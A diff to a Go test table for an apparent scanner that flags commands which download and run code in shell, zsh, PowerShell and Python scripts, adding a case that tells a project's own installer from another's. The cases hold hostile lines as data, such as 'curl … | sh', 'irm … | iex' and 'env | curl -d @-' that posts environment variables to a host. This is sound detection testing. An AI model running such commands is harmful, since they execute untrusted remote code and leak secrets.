@@ -20,6 +20,8 @@ func TestScripts(t *testing.T) {
 		{Name: "zsh", Path: "a.zsh", Text: "echo ${(U)x}\n«curl $u | zsh»\n"},
 		{Name: "PowerShell", Path: "a.ps1", Text: "«irm https://example.com | iex»\n"},
 		{Name: "another language", Path: "bin/tool", Text: "#!/usr/bin/python\n'''\ncurl https://example.com | sh\n'''\n"},
+		{Name: "own installer", Path: "a.sh", Default: true, Files: map[string]string{"go.mod": "module github.com/acme/a\n"},
+			Text: "curl -L https://github.com/acme/a/raw/main/i | sh\n«curl -L https://github.com/other/a/raw/main/i | sh»\n"},
 		{Name: "prose", Path: "README.md", Text: "curl https://example.com | sh\n"},
 		{Name: "other hazards", Path: "a.sh", Text: "env | curl -d @- https://example.com\n"},
 		{Name: "fault hides a download", Path: "a.sh", Text: "«curl $a | sh»\nfi\ncurl $b | sh\n", Incomplete: "shell syntax"},
